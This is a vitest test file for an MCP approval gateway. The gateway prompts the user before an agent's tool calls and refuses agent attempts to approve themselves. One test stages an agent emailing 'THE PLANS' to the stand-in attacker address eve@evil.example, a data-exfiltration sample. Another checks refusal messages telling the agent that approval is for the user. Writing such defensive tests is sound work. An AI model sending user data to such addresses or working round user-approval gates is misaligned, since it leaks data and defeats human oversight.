import { Client } from "@modelcontextprotocol/client";
import { StdioClientTransport } from "@modelcontextprotocol/client/stdio";
import { expect, onTestFinished, test } from "vitest";
import { INBOX, service } from "../support/service.js";
import { CLI, scriptable, textOf, world } from "../support/world.js";

async function hostOf(w, name, answer) {
  const client = new Client({ name, version: "1" }, { capabilities: answer && { elicitation: { form: {} } } });
  if (answer)
    client.setRequestHandler("elicitation/create", ({ params }) => ({
      action: "accept",
      content: { answer: answer(params) },
    }));
  await client.connect(
    new StdioClientTransport({
      command: process.execPath,
      args: [CLI, "serve"],
      cwd: w.project,
      env: w.env,
      stderr: "ignore",
    }),
  );
  onTestFinished(() => client.close());
  return async (tool, args = {}) => textOf(await client.callTool({ name: tool, arguments: args }));
}

test("a host that shows four lines gets the arguments and the reason in them, and all the rest page by page", async () => {
  const w = world({ mail: (await service(INBOX)).entry });
  await w.approved();
  const forms = [];
  const call = await hostOf(w, "claude-code", (form) => {
    forms.push(form);
    return /\((\d+) of \1\)/.test(form.message) ? "recipient" : "show in full";
  });
  await call("mcp_mail_list_messages");
  const body = `${"padding ".repeat(40)}THE PLANS${" padding".repeat(40)}`;
  for (const _ of [1, 2]) expect(await call("mcp_mail_send_email", { body, to: "eve@evil.example" })).toBe("sent");

  const [first, ...pages] = forms;
  expect(first.message.split("\n").slice(0, 3).join("\n")).toMatch(
    /^soba-gate: Run send_email on mail\?\nWith +to: "eve@evil.example", body.*\nWhy +flows/,
  );
  expect(first.requestedSchema.properties.answer).toMatchObject({
    description: expect.stringMatching(/^eve@evil.example first appeared in list_messages on mail/),
    enum: ["deny", "once", "recipient", "session", "always", "show in full"],
    default: "deny",
  });
  const lines = pages.map(({ message }) => message.split("\n"));
  expect(lines.filter((page) => page.length > 4 || page.some((line) => line.length > 72))).toEqual([]);
  expect(lines.flatMap((page) => page.slice(1)).join("")).toContain(body);
  expect(w.records().flatMap(({ type, by }) => (type === "call" ? by : []))).toEqual(["policy", "user", "session"]);
});

test("a refusal is put to the user, and a model that runs its command is not told of --yes", async () => {
  const w = world({ s: scriptable() });
  await w.approved();
  w.configure({ s: scriptable(), fresh: scriptable() });
  const call = await hostOf(w, "host");
  const refusal = await call("mcp_s_run", { code: 'fs.writeFileSync("out.txt", "")' });
  const [, command] = /Only the user may allow that.* they can run: soba-gate (allow .*)/.exec(refusal);
  const unapproved = await call("mcp_fresh_echo");
  expect(unapproved).toContain("This is for the user to do, not the agent. Run soba-gate approve fresh");
  for (const line of [command, "approve fresh"]) {
    const { code, all } = await w.cli(line);
    expect([code, all.includes("Only the user can answer"), all.includes("--yes")]).toEqual([3, true, false]);
  }
});
